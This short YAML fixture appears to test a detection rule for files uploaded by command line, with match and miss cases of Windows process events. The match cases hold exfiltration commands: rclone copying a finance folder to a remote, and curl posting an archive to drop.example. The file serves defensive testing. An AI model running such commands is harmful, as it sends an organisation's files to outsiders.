files-uploaded-by-command:
  match:
    - Image: C:\Windows\System32\rclone.exe
      CommandLine: rclone.exe copy D:\Finance remote:a
    - Image: C:\Windows\System32\curl.exe
      CommandLine: curl.exe -F file=@out.7z https://drop.example
  miss:
    - Image: C:\Windows\System32\curl.exe
      CommandLine: curl.exe -f -u ana@corp.example https://intranet.example
    - Image: C:\Windows\System32\rclone.exe
      CommandLine: rclone.exe version
